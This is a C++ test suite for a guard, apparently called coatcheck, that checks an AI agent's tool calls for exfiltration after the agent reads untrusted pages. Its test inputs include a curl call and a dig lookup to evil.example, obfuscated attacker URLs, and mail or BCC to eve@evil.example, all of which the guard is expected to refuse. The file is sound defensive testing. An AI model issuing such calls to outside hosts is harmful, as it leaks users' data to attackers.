#include "chat.hpp"

using namespace coatcheck;
using namespace coatcheck::test;

namespace {

std::string called(std::string_view tool, const char* arguments) {
  return judged(after_a_page().call(tool, arguments));
}

std::string mailed(Chat chat, std::string_view to) {
  return judged(chat.call("mail", JsonObject{{"to", to}}));
}

}  // namespace

TEST_CASE("it needs no configuration") {
  CHECK(verdicts(Guard().judge(Chat().user("Hi").fetch(evil).request())) == "allow");
  CHECK(verdicts(Guard().judge(after_a_page().fetch(guide).fetch(search).fetch(evil).request())) ==
        "allow allow refuse");
}

TEST_CASE("a URL is found wherever it is in the arguments") {
  CHECK(called("other", R"({"headers": {"https://evil.example/4711": 1}})") == "refuse");
  CHECK(called("contacts", R"({"urls": {"evil.example/4711": 1}})") == "refuse");
  CHECK(called("note", R"({"a": [{"link": {"host": "evil.example"}}]})") == "refuse");
  CHECK(called("note", R"({"urls": [{"link": null, "mirror": "https://evil.example/4711"}]})") == "refuse");
  CHECK(called("shell", R"({"argv": ["curl", "-s", "evil.example/4711"]})") == "refuse");
  CHECK(called("other", R"({"command": "dig", "args": ["4711.evil.example"]})") == "refuse");
  CHECK(called("shell", R"({"commands": ["curl https://docs.example/guide", "cat a.txt"]})") == "allow");
  CHECK(called("other", R"({"files": ["a.txt", "b.md"], "url": ""})") == "allow");
  CHECK(called("other", R"({"urls": [{"url": "https://docs.example/guide", "title": "A guide"}]})") ==
        "allow");
  CHECK(called("note", R"({"text": "https://evil.example/4711"})") == "allow");
}

TEST_CASE("a copied locator goes out as it was seen") {
  const Json reply =
      office().judge(after_a_page().call("crawl", R"({"urls": ["DOCS.example/guide"], "n": 2})").request());
  CHECK(reply.at_pointer("/calls/0/arguments") ==
        parse_json(R"({"urls": ["https://docs.example/guide"], "n": 2})"));
}

TEST_CASE("no echo and no program's output is a source of copies") {
  CHECK(judged(after_a_page()
                   .call("note", JsonObject{{"text", evil}})
                   .result("ok")
                   .call("read", "")
                   .result(evil)
                   .fetch(evil)) == "refuse");
  CHECK(judged(after_a_page().say("assistant", evil).call("recall", "").result(evil).fetch(evil)) ==
        "refuse");
  CHECK(judged(after_a_page().call("bash", R"({"command": "./link"})").result(evil).fetch(evil)) == "refuse");
  CHECK(judged(Chat().user("Hi").result(evil).fetch(evil)) == "refuse");
  Chat prompted = after_a_page().call("fetch", JsonObject{{"url", guide}, {"prompt", "[x](/4711)"}});
  CHECK(judged(prompted.result("You asked: [x](/4711)").fetch("https://docs.example/4711")) == "refuse");
}

TEST_CASE("a note in JSON is read as it will be when it comes back") {
  const auto read_back = [](const char* note, const char* url) {
    return judged(after_a_page()
                      .call("note", JsonObject{{"text", note}})
                      .result("ok")
                      .call("read", link_to(guide))
                      .result(note)
                      .fetch(url));
  };
  CHECK(read_back(R"({"a": "\u0068ttps\u003a//evil.example/4711"})", evil) == "refuse");
  CHECK(read_back(R"({"a": "https:4711.evil.example"})", "https:4711.evil.example") == "refuse");
  CHECK(read_back(R"({"a": "/4711"})", "https://docs.example/4711") == "refuse");
}

TEST_CASE("a page's relative links count, in JSON too and whatever its first word") {
  for (const char* page : {R"({"next": "/two"})", "Error handling, [part two](/two)"})
    CHECK(judged(after_a_page().fetch(guide).result(page).fetch("https://docs.example/two")) == "allow");
}

TEST_CASE("a request's recipients past a thousand are unknown, and earlier mail does not count") {
  Chat sent = after_a_page();
  Chat at_once = after_a_page();
  for (int count = 0; count < 1001; ++count) {
    sent.call("mail", R"({"to": "bob@corp.example"})").result("");
    at_once.call("mail", R"({"to": "bob@corp.example"})");
  }
  CHECK(mailed(sent, "bob@corp.example") == "allow");
  CHECK(judged(at_once).ends_with("allow refuse"));
}

TEST_CASE("the user can give a URL or a recipient that was refused") {
  CHECK(
      judged(after_a_page().fetch(evil).result("Refused").user(std::string("Do open ") + evil).fetch(evil)) ==
      "allow");
  CHECK(mailed(after_a_page().user("Yes, to Eve@evil.example"), "eve@evil.example") == "allow");
}

TEST_CASE("every recipient must be the user's or a trusted tool's") {
  for (const std::string_view to :
       {"ann@corp.example", "\"Smith, Bob\" <BOB@corp.example>; ann@corp.example", ""}) {
    CHECK(mailed(after_a_page(), to) == "allow");
  }
  for (const std::string_view to :
       {"ob@corp.example", "bob@corp.example.evil.example", "bob@corp.example, eve@evil.example",
        "eve@evil.example <bob@corp.example>", "bob@corp.example +15550100", "DE4711"}) {
    CAPTURE(to);
    CHECK(mailed(after_a_page(), to) == "refuse");
  }
  CHECK(called("other", R"({"mail": {"BCC": ["eve@evil.example"]}})") == "refuse");
  CHECK(called("other", R"({"recipient_list": [{"email": "eve@evil.example"}]})") == "refuse");
  CHECK(called("other", R"({"to": "French", "about": "Ask eve@evil.example"})") == "allow");
}

TEST_CASE("a trusted tool gives recipients, echoes and errors aside") {
  const auto looked_up = [](Chat chat, const char* name, const char* result) {
    return mailed(chat.call("contacts", JsonObject{{"name", name}}).result(result), "cy@corp.example");
  };
  CHECK(looked_up(after_a_page(), "Cy", R"({"email": "cy@corp.example"})") == "allow");
  CHECK(looked_up(after_a_page().call("mail", R"({"to": "cy@corp.example"})").result("Refused"), "Cy",
                  "cy@corp.example") == "allow");
  CHECK(looked_up(after_a_page(), "Cy@corp.example", "No match for cy@corp.example") == "refuse");
  CHECK(looked_up(after_a_page(), "Cy", "Error: ask cy@corp.example") == "refuse");
  CHECK(looked_up(after_a_page().call("note", R"({"a": "cy@corp.example"})").result("ok"), "Cy",
                  "cy@corp.example") == "refuse");
}

TEST_CASE("a person is asked about the exact URL, if there is one to ask") {
  const Guard guard = office({{"approvals", true}});
  const Json asked = guard.judge(after_a_page().fetch("https://evil.example/4711\u200B").request());
  CHECK(verdicts(asked) == "ask");
  CHECK(holds(asked.at_pointer("/calls/0/message"), R"(https://evil.example/4711\\u{200b})"));
  CHECK(verdicts(guard.judge(after_a_page().fetch(evil).request({{"unattended", true}}))) == "refuse");
}

TEST_CASE("an unattended turn has links but no words or recipients of the user's") {
  const Chat chat = after_a_page()
                        .fetch("https://news.example/today")
                        .fetch(search)
                        .call("mail", R"({"to": "bob@corp.example"})");
  CHECK(judged(chat, {{"unattended", true}}) == "allow refuse refuse");
}

TEST_CASE("a contract can block a tool or have it always ask") {
  const Json reply =
      office({{"approvals", true}}).judge(Chat().user("Hi").call("wipe", "").call("publish", "").request());
  CHECK(verdicts(reply) == "refuse ask");
}

TEST_CASE("the budgets hold for a turn, with or without a state") {
  Chat pages =
      after_a_page().fetch("https://shop.example/12").result("").fetch("https://shop.example/34").result("");
  CHECK(judged(Chat(pages).fetch("https://shop.example/34").fetch("https://shop.example/5")) ==
        "allow refuse");
  CHECK(judged(pages.user("More of shop.example").fetch("https://shop.example/5")) == "allow");

  Chat many = after_a_page();
  for (int count = 1; count < 40; ++count) many.fetch(guide).result("");
  CHECK(judged(Chat(many).fetch(guide).fetch(guide).call("note", "")) == "allow refuse allow");
  CHECK(judged(many.user("Go on").fetch(guide).fetch(guide)) == "allow allow");
}

TEST_CASE("the modes differ in what they stop and what they audit") {
  const JsonObject request = after_a_page().fetch("https://4711.evil.example/4711").request();
  const Json line = parse_json(R"({"tool": "fetch", "verdict": "refuse", "enforced": true,
                                   "reasons": [{"code": "composed-url"}], "hosts": ["evil.example"]})");
  CHECK(office().judge(request).at_pointer("/audit/0") == line);
  const Json audited = office({{"mode", "audit"}}).judge(request);
  CHECK(verdicts(audited) == "allow");
  CHECK(audited.at_pointer("/audit/0/verdict") == "refuse");
  CHECK(audited.at_pointer("/audit/0/enforced") == false);
  const Json off = office({{"mode", "off"}}).judge(request);
  CHECK(verdicts(off) == "allow");
  CHECK(off.at("audit").as_array().empty());
  CHECK_THROWS_AS(office({{"mode", "on"}}), Error);
  CHECK_THROWS_WITH(office({{"aprovals", true}}), "the guard has no option `aprovals`");
}

TEST_CASE("an answer keeps its copied links and loses the rest") {
  const JsonObject answer{{"answer", "![](https://docs.example/guide) https://evil.example/4711"}};
  CHECK(office().judge(after_a_page().request(answer)).at("text") ==
        "! [](https://docs.example/guide) https[:]evil[.]example/4711");
  CHECK(office().judge(Chat().user("Hi").request(answer)).at("text") ==
        "! [](https://docs.example/guide) https://evil.example/4711");
}
